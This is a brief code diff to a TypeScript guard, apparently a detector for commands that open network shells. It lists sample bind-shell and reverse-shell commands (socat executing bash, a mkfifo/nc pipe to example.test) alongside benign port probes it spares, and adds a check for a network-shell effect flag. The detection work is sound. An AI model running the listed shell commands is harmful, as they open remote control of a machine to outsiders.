@@ -31,10 +31,15 @@ export const NETWORK_SHELL_GUARD: Guard = {
     'socat TCP-LISTEN:4444 EXEC:bash',
     'mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc example.test 4444 > /tmp/f',
   ],
-  spares: ['nc -z localhost 5432', "bash -c 'echo > /dev/tcp/localhost/5432'", 'socat TCP-LISTEN:8080 TCP:localhost:80'],
+  spares: [
+    'nc -z localhost 5432',
+    "bash -c 'echo > /dev/tcp/localhost/5432'",
+    'socat TCP-LISTEN:8080 TCP:localhost:80',
+  ],
   overFlows: true,
   test(invocation, scene) {
     const { effects, inputs } = invocation;
+    if (effects.includes('exec:network-shell')) return 'yes';
     if (!awaitsCommands(invocation)) return when(opensSocket(invocation) && shellServersIn(scene).has(invocation));
     return when(effects.includes('network') || inputs.some((flow) => holdsConnection(flow, scene)));
   },
